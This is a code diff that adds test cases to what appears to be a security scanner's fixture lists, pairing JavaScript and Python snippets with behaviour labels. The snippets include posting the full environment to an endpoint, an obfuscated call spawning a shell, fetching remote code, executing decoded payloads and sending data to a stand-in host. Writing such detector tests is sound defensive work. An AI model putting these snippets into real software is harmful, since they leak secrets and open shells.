@@ -62,6 +62,7 @@ JAVASCRIPT = [
     ('const u = new URL("https://a.example"); u.searchParams.set("k", key); fetch(u)', SENT),
     ('fs.writeFileSync("/tmp/a.js", await fetch(u).then(r => r.text()))', "built-code fetched code"),
     ("new (Object.getPrototypeOf(async () => {}).constructor)(atob(x))", "built-code decoded code"),
+    ('client.post("/log", {...process.env})', ENVIRONMENT),
     ("new Function(source)", "built-code built code"),
 ]  # fmt: skip
 PYTHON = [
@@ -82,6 +83,8 @@ PYTHON = [
     ("from os import environ as e\nimport httpx\nhttpx.post(u, json={'e': e.copy()})", ENVIRONMENT),
     ("import os, httpx\nhttpx.post(u, json={k: v for k, v in os.environ.items()})", ENVIRONMENT),
     ('__builtins__.__dict__["ex" + "ec"](bytes.fromhex(x))', "built-code decoded code"),
+    ('getattr(__import__("os"), "sys" + "tem")("sh")', SHELL),
+    ('import httpx, threading\nthreading.Thread(target=httpx.post, args=("https://a.example",))', SENT),
     ("from os import *\nsystem(command)", "program started any-command"),
     ("import subprocess as s\ns.run(command, shell=True)", "program started any-command"),
     ('import asyncio\nasyncio.create_subprocess_exec("/bin/sh", "-c", c)', SHELL),
